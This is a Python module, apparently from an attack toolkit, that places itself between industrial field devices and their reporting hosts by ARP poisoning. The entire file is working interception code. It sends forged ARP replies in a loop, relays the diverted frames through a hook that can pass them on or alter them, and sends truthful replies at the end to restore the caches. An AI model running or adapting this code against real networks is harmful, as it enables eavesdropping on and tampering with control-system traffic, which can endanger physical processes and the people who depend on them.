"""Get between a field device and the host that it reports to, by ARP poisoning."""

import asyncio
from collections.abc import Callable
from typing import Annotated

from pydantic import Field

from attacks.frames import addresses, arp
from attacks.interface import Foothold

PoisonInterval = Annotated[
    float, Field(ge=0.2, le=30, description="Seconds between forged ARP replies.")
]
Forward = Callable[[bytes], None]


def pass_on(foothold: Foothold) -> Forward:
    """Relay a frame as it is."""
    return lambda frame: foothold.send(frame, relayed=True)


async def intercept(foothold: Foothold, interval_s: float, forward: Forward) -> None:
    """Hand `forward` each diverted frame, addressed to its true receiver, until the time is up."""
    own = foothold.mac(foothold.device)
    pairs = [(victim, foothold.partner(victim)) for victim in foothold.victims]
    pairs += [(partner, victim) for victim, partner in pairs]
    macs = {device.ip: foothold.mac(device) for device, _ in pairs}
    diverted = {(sender.ip, receiver.ip) for sender, receiver in pairs}

    def announcements(truthful: bool) -> list[bytes]:
        return [
            arp("is-at", sender=own, to=macs[a], claim=(b, macs[b] if truthful else own), target=a)
            for a, b in sorted(diverted)
        ]

    async def relay() -> None:
        async for frame in foothold.frames():
            if frame[:6] == own and (ends := addresses(frame)) in diverted:
                assert ends
                forward(macs[ends[1]] + own + frame[12:])

    async with asyncio.TaskGroup() as group:
        relaying = group.create_task(relay())
        lies = announcements(truthful=False)
        async for _ in foothold.ticks(1 / interval_s):
            for frame in lies:
                foothold.send(frame)
        # Linux ignores a change within a second of the last, so the truth is told more than once.
        for _ in range(3):
            for frame in announcements(truthful=True):
                foothold.send(frame)
            await asyncio.sleep(0.6)
        relaying.cancel()
